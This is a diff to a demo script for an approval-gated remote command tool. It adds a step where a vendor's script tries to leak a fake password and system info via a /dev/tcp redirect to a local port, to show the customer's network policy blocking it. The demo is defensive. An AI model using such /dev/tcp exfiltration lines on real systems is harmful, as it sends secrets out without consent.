@@ -12,6 +12,7 @@ from pathlib import Path
 
 from keyturn import web
 from keyturn.demo.local_system import LocalSystem, Say
+from keyturn.errors import Refused
 from keyturn.protocol import limits
 from keyturn.protocol.codes import Code, in_words
 from keyturn.protocol.link import LinkView
@@ -31,6 +32,7 @@ def run_demo(say: Say, *, keep: bool) -> None:
         _approve_and_release(system)
         _audit(system)
         _revoke(system, _pre_approve(system))
+        _limit_what_leaves(system)
         _tamper(system)
         if keep:
             _stay_up(system)
@@ -57,7 +59,8 @@ def _set_up(system: LocalSystem) -> None:
     _step(system, "2. The customer connects, once. That makes a key, and has the agent obey it.")
     system.wait_for(lambda: json.loads(system.run("status --output json"))["alive"], "the agent")
     store = shlex.quote(system.settings["KEYTURN_STORE"])
-    system.run_as("customer", f"connect --store {store} --yes", show=slice(-2, None))
+    printed = system.run_as("customer", f"connect --store {store} --yes", show=_NOTHING)
+    system.show(_excerpt(printed, "Pinned", "Recommended"))
 
 
 def _approve_and_release(system: LocalSystem) -> None:
@@ -102,8 +105,27 @@ def _revoke(system: LocalSystem, grant_id: str) -> None:
     _wait_for_verdict(system, _request(system, "third"), Code.AWAITING_APPROVAL, Code.GRANT_REVOKED)
 
 
+def _limit_what_leaves(system: LocalSystem) -> None:
+    _step(system, "8. The customer limits what leaves. A script tries to send data to the vendor.")
+    problem = json.loads(system.run("status --output json"))["networkProblem"]
+    if problem:
+        system.say(f"   Skipped, since this machine cannot enforce a network list: {problem}.")
+        return
+    policy = "policy set --network ReadOnly=none --redact on --yes"
+    system.run_as("customer", policy, show=_LAST_LINE)
+    port = system.settings["KEYTURN_CONTROL_PLANE"].rpartition(":")[2]
+    script = f"echo DB_PASSWORD=correct-horse-42; uname -a >/dev/tcp/127.0.0.1/{port}"
+    create = f"ops command create {_INSTALL} --command-name leak --command {shlex.quote(script)}"
+    system.run_as("vendor", create, show=_NOTHING)
+    system.wait_for(lambda: "leak" in system.run("pending"), "the agent to list the request")
+    printed = system.run_as("customer", "approve leak --wait --yes", show=_NOTHING)
+    if not re.search(rf"Refused +127\.0\.0\.1:{port}", printed):
+        raise Refused("the demo's script was not refused its connection.")
+    system.show(_excerpt(printed, "The run, from", "stderr:"))
+
+
 def _tamper(system: LocalSystem) -> None:
-    _step(system, "8. Someone changes the script in the record. The audit fails.")
+    _step(system, "9. Someone changes the script in the record. The audit fails.")
     record = Record.from_json((system.folder / "record.json").read_bytes())
     changed = record.model_copy(update={"request": record.request.replace(b"df -h", b"du -s")})
     (system.folder / "tampered.json").write_bytes(changed.to_json())
